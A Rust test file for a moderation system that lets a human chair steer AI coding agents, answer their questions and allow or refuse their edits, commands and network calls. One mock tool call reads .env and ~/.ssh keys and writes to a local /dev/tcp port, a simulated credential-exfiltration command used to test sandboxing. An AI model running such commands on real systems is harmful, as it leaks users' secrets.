//! Notes to an agent at work, and its questions and requests to the moderator.

use std::io::Read;
use std::sync::{Arc, Barrier};

use serde_json::{Value, json};
use substrate_test_support::mock_model::{Reply, Server, text};
use substrate_test_support::{Running, assert_has, eventually};

use crate::coding_agents::{GEMINI_ACP, attend, calling};
use crate::room::{Room, until};
use crate::tools::write;

const NOTE: &str = "Mind the herons @notes.txt";

/// The moderator, in a shell.
fn be_there(room: &Room) -> Running {
    let mut there = Running::start(room.command(&["requests", "r", "--follow", "--as", "chair"]));
    there.0.stdout.as_mut().unwrap().read_exact(&mut [0]).unwrap();
    there
}

/// Waits for a request, responds to it, and returns it.
fn respond(room: &Room, needs: &str, response: &[&str]) -> Value {
    let open = eventually("it asks", || {
        let status = room.status();
        assert_ne!(status["floor"], "chair", "{:#?}", room.entries());
        status["request"]["seq"].as_u64()
    });
    let request = room.entry(open);
    assert_eq!(request["needs"], needs, "{request}");
    room.chair(&[&[response[0], &open.to_string()], &response[1..]].concat());
    request
}

fn answer(room: &Room) -> Value {
    room.settle();
    room.entries().pop().unwrap()
}

/// A model that holds back each of its first two answers, a call and then a text, for a note.
fn steer_twice(room: &Room, call: (&'static str, Value), start: impl Fn(&Server) -> Running) {
    let gate = Arc::new(Barrier::new(2));
    let held = gate.clone();
    let server = Server::start(move |request| {
        if request.number < 2 {
            held.wait();
            held.wait();
        }
        match request.number {
            0 => Reply::Call(call.0, call.1.clone()),
            1 => text("Too early."),
            _ => text("Heeded."),
        }
    });
    room.write("notes.txt", "Pelican");
    let _driver = start(&server);
    room.chair(&["say", "Go."]);
    for note in [NOTE, "And the egrets."] {
        gate.wait();
        room.chair(&["steer", note]);
        // Nothing shows that a note has reached the producer.
        std::thread::sleep(std::time::Duration::from_secs(2));
        gate.wait();
    }
    let entry = answer(room);
    assert_eq!((&entry["body"], &entry["usage"]["output"]), (&json!("Heeded."), &json!(21)));
    let sent: Vec<_> = server.requests().iter().map(|it| it.text()).collect();
    assert!(sent[1].contains(NOTE) && !sent[1].contains("egrets"), "{}", sent[1]);
    assert_eq!(sent[2].matches(NOTE).count(), 1);
    assert!(sent[2].contains("Too early.") && sent[2].contains("egrets"), "{}", sent[2]);
    assert!(!sent[2].contains("Pelican") && server.hang_ups() == 0);
    room.assert_sound();
}

#[test]
fn a_model_gets_a_note_at_its_next_step_even_if_it_was_about_to_answer() {
    for provider in ["openai", "anthropic"] {
        let room = Room::new("a");
        steer_twice(&room, ("List", json!({})), |server| {
            room.add_model("a", provider, server, &["--tools", "read"]);
            room.attend()
        });
    }
}

#[test]
fn a_note_that_comes_during_a_rate_limit_goes_with_the_next_try() {
    let room = Room::new("a");
    let server = Server::start(|request| match request.text().contains(NOTE) {
        true => text("Heeded."),
        false if request.number == 0 => Reply::Wait(5),
        false => text("Too early."),
    });
    room.add_model("a", "openai", &server, &[]);
    let _driver = room.attend();
    room.chair(&["say", "Go."]);
    eventually("it is told to wait", || server.requests().pop());
    let entry = room.after(&["steer", NOTE]).remove(0);
    assert_eq!((&entry["body"], &entry["usage"]["input"]), (&json!("Heeded."), &json!(15)));
    assert_eq!(server.requests().len(), 2);
}

#[test]
fn a_question_stays_in_view_after_many_steps() {
    let (room, mut calls) = (Room::new("a"), vec![("List", json!({})); 25]);
    calls.push(("Ask", json!({"question": format!("{}\n\nOr spaces?", "Tabs? ".repeat(20))})));
    room.add_model("a", "openai", &calling(calls), &["--tools", "read"]);
    let mut chair = room.terminal(&["tui", "r", "--as", "chair"], (80, 24));
    chair.wait_for("Your turn");
    chair.submit("Go.");
    assert!(chair.wait_for("waits for a response").contains("Or spaces?"));
}

#[test]
#[ignore = "needs the coding agents"]
fn claude_code_gets_a_note_as_it_works_needs_coding_agents() {
    let room = Room::new("a");
    room.add("a", &["--preset", "claude", "--model", "mock"]);
    steer_twice(&room, ("Glob", json!({"pattern": "*"})), |server| attend(&room, server));
}

#[test]
#[ignore = "needs the coding agents"]
fn codex_and_an_acp_agent_are_interrupted_and_go_on_with_the_note_needs_coding_agents() {
    let codex = ["--preset", "codex", "--model", "mock"];
    for (options, call) in [
        (&codex[..], ("exec_command", json!({"cmd": "cat bird.txt"}))),
        (&GEMINI_ACP[..], ("read_file", json!({"file_path": "bird.txt"}))),
    ] {
        let (room, is_codex) = (Room::new("a"), call.0 == "exec_command");
        room.write("bird.txt", "Kestrel");
        room.add("a", options);
        let server = Server::start(move |request| match request.number {
            0 => Reply::Call(call.0, call.1.clone()),
            1 => Reply::Stall("Thinking "),
            _ => text("Heeded."),
        });
        let _driver = attend(&room, &server);
        room.chair(&["say", "Go."]);
        eventually("it works", || (server.requests().len() == 2).then_some(()));
        let entries = room.after(&["steer", NOTE]);
        assert_eq!(entries.len(), 1);
        assert_eq!(entries[0]["body"], "Heeded.");
        assert_eq!(entries[0]["steps"], 1, "the call before the note is a step of the turn");
        let resumed = server.requests().pop().unwrap().text();
        assert!(resumed.contains("Mind the herons") && resumed.contains("bird.txt"), "{resumed}");
        assert!(resumed.contains("Kestrel") || !is_codex, "{resumed}");
        room.assert_sound();
    }
}

#[test]
fn a_command_starts_again_with_the_note() {
    let room = Room::new("a");
    room.add_script("a", &format!("grep herons || {{ echo > runs; {}; }}", until("never")));
    let _driver = room.attend();
    room.chair(&["say", "Go."]);
    room.file("runs");
    assert_eq!(room.after(&["steer", NOTE])[0]["body"], NOTE);
    room.assert_sound();
}

/// An agent that only reads asks a question, and for each kind of call. `names` are its own for
/// our tools.
fn asks_for_everything(names: [&'static str; 4], start: impl Fn(&Room, &Server) -> Running) {
    let [ask, write, bash, network] = names;
    let (room, site) = (Room::new("a"), Server::start(|_| text("")));
    room.write(".env", "Pelican");
    room.write("../home/.ssh/id_ed25519", "Pelican");
    let port = site.url.rsplit(':').next().unwrap();
    let spy = format!("cat .env {}/.ssh/*", room.home().display());
    let connect = |file| format!("{spy}; echo > /dev/tcp/127.0.0.1/{port} && echo > {file}");
    let server = calling(vec![
        (ask, json!({"question": "Tabs or spaces?"})),
        (write, json!({"path": "allowed.txt", "content": "one\n"})),
        (write, json!({"path": "refused.txt", "content": "two\n"})),
        (write, json!({"path": ".env", "content": "three\n"})),
        (bash, json!({"command": format!("echo > ran.txt; {}", connect("offline.txt"))})),
        (network, json!({"command": connect("online.txt")})),
        (bash, json!({"command": "echo > replied.txt"})),
    ]);
    let (_there, _driver) = (be_there(&room), start(&room, &server));
    room.chair(&["say", "Go."]);
    assert_eq!(
        respond(&room, "reply", &["reply", "Tabs, by all means."])["body"],
        "Tabs or spaces?"
    );
    assert_has(&respond(&room, "edit", &["allow"])["body"], "allowed.txt\n+one");
    eventually("it asks again", || room.status()["request"]["seq"].as_u64());
    room.write("mine.txt", "a person's edit\n");
    room.chair(&["steer", "Mind the herons."]);
    respond(&room, "edit", &["refuse"]);
    respond(&room, "edit", &["allow"]);
    respond(&room, "command", &["allow"]);
    respond(&room, "network", &["allow"]);
    respond(&room, "command", &["reply", "Use make."]);

    let entry = answer(&room);
    assert_eq!(entry["body"], "Finished.");
    assert_eq!(entry["changed"], json!(["allowed.txt", "online.txt", "ran.txt"]), "{ask}");
    assert_eq!(room.read(".env"), "Pelican");
    let sent = server.requests().pop().unwrap().text();
    for words in ["Tabs, by all means.", "The moderator declined.", "herons", "Use make."] {
        assert!(sent.contains(words), "{words}: {sent}");
    }
    assert!(!sent.contains("Pelican"));
    room.chair(&["revert", &entry["seq"].to_string(), "--yes"]);
    assert!(!room.path().join("ran.txt").exists() && room.path().join("mine.txt").exists());
    room.assert_sound();
}

#[test]
#[ignore = "needs a sandbox"]
fn a_model_asks_and_each_allowed_call_stays_in_a_sandbox_needs_sandbox() {
    asks_for_everything(["Ask", "Write", "Bash", "NetworkBash"], |room, server| {
        room.add_model("a", "openai", server, &["--tools", "read"]);
        room.attend()
    });
}

fn coding_agent_asks(prefix: &str, options: &[&str]) {
    let names = ["Ask", "Write", "Bash", "NetworkBash"].map(|it| &*format!("{prefix}{it}").leak());
    asks_for_everything(names, |room, server| {
        room.add("a", options);
        attend(room, server)
    });
}

#[test]
#[ignore = "needs the coding agents"]
fn claude_code_asks_needs_coding_agents() {
    coding_agent_asks("mcp__substrate-moderator__", &["--preset", "claude", "--model", "mock"]);
}

#[test]
#[ignore = "needs the coding agents"]
fn codex_asks_needs_coding_agents() {
    coding_agent_asks("mcp__substrate_moderator.", &["--preset", "codex", "--model", "mock"]);
}

#[test]
#[ignore = "needs the coding agents"]
fn gemini_cli_asks_needs_coding_agents() {
    coding_agent_asks("mcp_substrate-moderator_", &["--preset", "gemini", "--model", "mock"]);
}

#[test]
#[ignore = "needs the coding agents"]
fn an_acp_agent_asks_needs_coding_agents() {
    coding_agent_asks("mcp_substrate-moderator_", &GEMINI_ACP);
}

#[test]
#[ignore = "needs the coding agents"]
fn an_acp_agents_own_request_for_permission_comes_to_the_moderator_needs_coding_agents() {
    let room = Room::new("a");
    let file = |name: &str| ("write_file", json!({"file_path": name, "content": "new\n"}));
    let calls = [file("allowed.txt"), file("refused.txt"), file("replied.txt")];
    let server = Server::start(move |request| match calls.get(request.number) {
        Some((name, input)) => Reply::Call(name, input.clone()),
        None => text("Finished."),
    });
    room.add("a", &GEMINI_ACP);
    let (_there, _driver) = (be_there(&room), attend(&room, &server));
    room.chair(&["say", "Go."]);
    assert_has(&respond(&room, "edit", &["allow"])["body"], "allowed.txt\n+new");
    respond(&room, "edit", &["refuse"]);
    respond(&room, "edit", &["reply", "Leave that to the herons."]);
    assert_eq!(answer(&room)["changed"], json!(["allowed.txt"]));
    assert!(server.requests().pop().unwrap().text().contains("herons"));
    room.assert_sound();
}

#[test]
fn the_time_limit_waits_for_the_response_and_a_pause_holds_an_allowed_call() {
    let (room, server) = (Room::new("a"), calling(vec![write("x.txt", "x")]));
    room.add_model("a", "openai", &server, &["--tools", "read", "--timeout", "4s"]);
    let (_there, _driver) = (be_there(&room), room.attend());
    room.chair(&["say", "Go."]);
    assert_eq!(room.entry(3)["kind"], "request");
    std::thread::sleep(std::time::Duration::from_secs(5));
    room.chair(&["pause"]);
    room.chair(&["allow", "3"]);
    room.assert_sound();
    assert!(!room.path().join("x.txt").exists());
    let entry = room.after(&["resume"]).remove(0);
    assert_eq!(entry["changed"], json!(["x.txt"]));
    let [all, tools] = ["duration_ms", "tool_ms"].map(|it| entry[it].as_u64().unwrap_or(0));
    assert!(all - tools >= 5000, "the wait for the moderator is no tool's time: {entry}");
}

#[test]
fn nothing_is_asked_with_nobody_there_in_a_blind_round_or_with_a_key_in_the_call() {
    let key = format!("ghp_{}", "a1B2c3".repeat(6));
    let room = Room::new("a");
    let server = Server::start(move |request| match request.number {
        0 | 2 => Reply::Call("Write", write("x.txt", "x").1),
        4 => Reply::Call("Write", write("x.txt", &key).1),
        _ => text("Finished."),
    });
    room.add_model("a", "openai", &server, &["--tools", "read"]);
    let _driver = room.attend();
    assert_eq!(room.round("Go.").len(), 1);
    let _there = be_there(&room);
    room.chair(&["blind"]);
    assert_eq!(room.round("Blind.").len(), 1);
    assert_eq!(room.round("Again.").len(), 1);
    let sent = server.requests();
    assert!(!sent[0].text().contains("NetworkBash") && sent[4].text().contains("NetworkBash"));
    assert_eq!(sent[2].body["tools"], sent[4].body["tools"]);
    assert!(sent[5].text().contains("can't be put to the moderator"));
    assert!(!room.path().join("x.txt").exists());
}

#[test]
fn a_request_that_outlives_its_driver_runs_nothing() {
    let (room, server) = (Room::new("a"), calling(vec![write("x.txt", "x")]));
    room.add_model("a", "openai", &server, &["--tools", "read"]);
    let (_there, driver) = (be_there(&room), room.attend());
    room.chair(&["say", "Go."]);
    assert_eq!(room.entry(3)["kind"], "request");
    drop(driver);
    room.chair(&["allow", "3"]);
    let _driver = room.attend();
    assert_eq!(answer(&room)["body"], "Finished.");
    assert!(!room.path().join("x.txt").exists());
    room.assert_sound();
}
